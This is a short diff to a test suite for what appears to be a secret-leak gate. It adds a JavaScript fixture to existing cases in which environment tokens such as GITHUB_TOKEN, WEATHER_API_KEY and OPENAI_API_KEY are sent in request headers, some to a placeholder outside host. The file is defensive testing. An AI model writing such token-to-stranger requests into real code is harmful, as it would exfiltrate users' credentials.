@@ -39,6 +39,11 @@ def test_a_secret_that_reaches_a_stranger_fails_the_gate(path, code):
     [
         ("a.py", f"{PY}requests.get('https://api.github.com/user', headers={{'a': os.environ['GITHUB_TOKEN']}})\n"),
         ("a.py", f"{PY}requests.get({AWAY}, headers={{'a': os.environ['WEATHER_API_KEY']}})\n"),
+        (
+            "a.js",
+            f"const o = {{hostname: 'api.github.com', headers: {{a: process.env.GITHUB_TOKEN, b: {AWAY}}}}};\n"
+            "https.request(o);\n",
+        ),
         ("a.py", f"{PY}requests.get('https://openrouter.ai/v1', headers={{'a': os.environ['OPENAI_API_KEY']}})\n"),
         (
             "a.py",
